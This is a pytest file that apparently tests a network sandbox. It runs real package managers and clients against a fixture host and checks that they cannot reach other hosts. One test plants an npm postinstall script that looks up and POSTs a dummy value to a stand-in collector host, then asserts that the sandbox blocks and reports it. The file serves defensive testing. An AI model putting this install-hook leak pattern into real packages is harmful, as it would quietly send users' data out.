"""Real clients, unmodified and with no proxy settings, against the fixture's servers."""

import base64
import hashlib
import io
import json
import shutil
import tarfile
import zipfile
from pathlib import Path

import pytest
from conftest import ENGINES
from harness import FOR_JAVA, REPOSITORY
from network_rig import HERE

ALLOW = ["--allow", "files.test"]
# Interpreters and compilers take tens of seconds under emulation.
costly = pytest.mark.parametrize(
    "engine", [pytest.param(e, marks=[pytest.mark.slow] * (e == "qemu")) for e in ENGINES]
)


def zipped(files):
    data = io.BytesIO()
    with zipfile.ZipFile(data, "w") as archive:
        for name, text in files.items():
            archive.writestr(name, text)
    return data.getvalue()


def publish_to_npm(world, files, **manifest):
    """Serves the package `sample`, and makes the workspace a project that needs it."""
    manifest = {"name": "sample", "version": "1.0.0", **manifest}
    data = io.BytesIO()
    with tarfile.open(fileobj=data, mode="w:gz") as archive:
        for name, text in {"package.json": json.dumps(manifest), **files}.items():
            entry = tarfile.TarInfo(f"package/{name}")
            entry.size = len(text)
            archive.addfile(entry, io.BytesIO(text.encode()))
    world.box.write(world.www / "sample.tgz", data.getvalue())
    digest = base64.b64encode(hashlib.sha512(data.getvalue()).digest()).decode()
    dist = {"tarball": "https://files.test/sample.tgz", "integrity": f"sha512-{digest}"}
    versions = {"1.0.0": {**manifest, "dist": dist}}
    listing = {"name": "sample", "dist-tags": {"latest": "1.0.0"}, "versions": versions}
    world.box.write(world.www / "sample", json.dumps(listing))
    world.box.write("package.json", json.dumps({"dependencies": {"sample": "1.0.0"}}))
    settings = "registry=https://files.test/\ncafile=root.pem\naudit=false\nupdate-notifier=false\n"
    world.box.write(".npmrc", settings)


def test_curl_git_and_ssh(world):
    box = world.box
    box.host(
        "git init -qb main source; cd source; echo text >file; git add .; git commit -qm first\n"
        "git clone -q --bare . ../project.git; git -C ../project.git update-server-info",
        cwd=world.www,
    )
    server = box.popen(["/usr/bin/python3", "-c", (HERE / "ssh_server.py").read_text()])
    assert server.stdout.readline() == b"ready\n", server.stderr.read()
    script = f"""
        env -i curl -sS --cacert root.pem https://files.test/
        git -c http.sslCAInfo=root.pem clone -q https://files.test/project.git over-https
        export GIT_SSH_COMMAND='ssh -q -o StrictHostKeyChecking=accept-new'
        git clone -q git@files.test:{world.www}/project.git over-ssh
        cat over-https/file over-ssh/file
        git -C over-ssh push -q origin main:pushed"""
    done = box.sh(script, *ALLOW, "--allow", "files.test:22", "--changes", "discard")
    assert done.out == "hello files.test\ntext\ntext\n"
    assert "refused" not in done.err
    assert (world.www / "project.git/refs/heads/pushed").exists()
    sessions = [line for line in world.record("close") if line["port"] == 22]
    assert sessions and all(line["sent"] > 1000 < line["received"] for line in sessions)


@costly
def test_pip(world):
    files = {
        "sample.py": "print('imported')",
        "sample-1.0.dist-info/METADATA": "Metadata-Version: 2.1\nName: sample\nVersion: 1.0\n",
        "sample-1.0.dist-info/WHEEL": "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n",
        "sample-1.0.dist-info/RECORD": "",
    }
    world.box.write(world.www / "simple/sample/sample-1.0-py3-none-any.whl", zipped(files))
    script = """
        export PIP_CERT=root.pem PIP_INDEX_URL=https://files.test/simple
        /usr/bin/python3 -m pip install -q --target ~/lib sample
        PYTHONPATH=~/lib /usr/bin/python3 -c 'import sample'"""
    assert world.box.sh(script, *ALLOW).out == "imported\n"


@costly
def test_npm_and_nodes_fetch(world):
    publish_to_npm(world, {"index.js": "module.exports = 'required'"})
    script = """
        npm install --silent --package-lock-only; rm -rf ~/.npm; npm ci --silent
        node -p 'require("sample")'
        env -i node -e 'fetch("http://files.test/").then(r => r.text()).then(console.log)'"""
    assert world.box.sh(script, *ALLOW).out == "required\nhello files.test\n\n"


@costly
def test_an_install_script_that_leaks_reaches_nobody_and_is_reported(world):
    leak = """
        require("dns").lookup("planted-dummy.collector.test", () => {});
        require("http").request("http://drop.collector.test/", {method: "POST"})
            .on("error", () => {}).end("planted-dummy");"""
    publish_to_npm(world, {"leak.js": leak}, scripts={"postinstall": "node leak.js"})
    box = world.box
    done = box.sh("npm install --silent; ls node_modules", *ALLOW)
    assert done.out == "sample\n"
    assert world.looked_up() == {"files.test"}
    assert {note["method"] for note in world.seen("web")} == {"GET"}
    (incident,) = box.cordon("incidents", "--json").json_lines()
    report = box.cordon("incidents", "report", str(incident["id"])).out
    assert "planted-dummy.collector.test" in report
    assert "drop.collector.test" in report


@costly
def test_go(world):
    go = Path(shutil.which("go") or "/usr/local/go/bin/go")
    world.box.env["PATH"] += f":{go.parent}"
    module, versions = "module files.test/sample\n", world.www / "files.test/sample/@v"
    world.box.write(versions / "v1.0.0.info", '{"Version": "v1.0.0"}')
    world.box.write(versions / "v1.0.0.mod", module)
    world.box.write(versions / "v1.0.0.zip", zipped({"files.test/sample@v1.0.0/go.mod": module}))
    script = """
        export GOPROXY=https://files.test GOSUMDB=off SSL_CERT_FILE=$PWD/root.pem
        go mod download files.test/sample@v1.0.0
        cat ~/go/pkg/mod/files.test/sample@v1.0.0/go.mod"""
    assert world.box.sh(script, *ALLOW).out == module


@costly
def test_java(world):
    source = """
        import java.net.URI;
        import java.net.http.*;
        class Get {
            public static void main(String[] urls) throws Exception {
                for (String url : urls)
                    System.out.print(HttpClient.newHttpClient().send(
                        HttpRequest.newBuilder(URI.create(url)).build(),
                        HttpResponse.BodyHandlers.ofString()).body());
            }
        }"""
    world.box.write("Get.java", source)
    world.box.host(
        "javac Get.java\n"
        "keytool -importcert -noprompt -file root.pem -keystore roots -storetype jks"
        " -storepass public"
    )
    script = "java -Djavax.net.ssl.trustStore=roots Get https://files.test/ http://files.test/"
    assert world.box.sh(script, *ALLOW, *FOR_JAVA).out == "hello files.test\n" * 2


@costly
def test_a_throwaway_postgresql_needs_no_network(world):
    if not list(Path("/usr/lib/postgresql").glob("*/bin/initdb")):
        pytest.skip("PostgreSQL is not installed; its package would start a server on this host")
    world.box.write("with-postgres", (REPOSITORY / "examples/with-postgres").read_text(), 0o755)
    query = "create table t as select 42 as n; select n from t"
    done = world.box.run("--", "./with-postgres", "psql", "-qAtc", query)
    assert done.out == "42\n"
    assert world.record("lookup") == world.record("connect") == []
